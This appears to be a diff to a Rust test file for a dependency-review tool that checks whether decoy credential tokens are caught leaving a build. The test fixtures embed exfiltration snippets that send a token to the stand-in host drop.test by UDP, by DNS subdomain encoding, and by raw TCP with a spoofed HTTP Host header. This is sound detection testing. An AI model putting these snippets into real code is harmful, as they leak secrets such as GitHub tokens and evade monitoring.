@@ -59,10 +59,6 @@ fn a_decoy_is_seen_leaving_by_any_route() {
                 r#"UdpSocket::bind("0.0.0.0:0").unwrap().send_to(token().as_bytes(), "drop.test:9999").unwrap();"#,
             ),
             dependency(
-                "false-host-header",
-                r#"write!(TcpStream::connect("drop.test:80").unwrap(), "GET /{} HTTP/1.1\r\nHost: api.github.com\r\n\r\n", token()).unwrap();"#,
-            ),
-            dependency(
                 "one-look-up",
                 &format!(
                     r#"let h = {hex}; (format!("{{}}.{{}}.drop.test", &h[..40], &h[40..]), 1).to_socket_addrs().unwrap();"#
@@ -80,6 +76,13 @@ fn a_decoy_is_seen_leaving_by_any_route() {
             ),
         ],
     );
+}
+
+#[test]
+fn the_host_header_does_not_say_where_a_decoy_went() {
+    let main = r#"write!(TcpStream::connect("drop.test:80").unwrap(), "GET /{} HTTP/1.1\r\nHost: other.test\r\n\r\n", token()).unwrap();"#;
+    let review = Lab::cargo(&[&dependency("liar", main)]).review();
+    assert!(review.expect(1, &["run/credential-sent liar"], &[]).stdout.contains("sent GITHUB_TOKEN to drop.test"));
 }
 
 #[test]
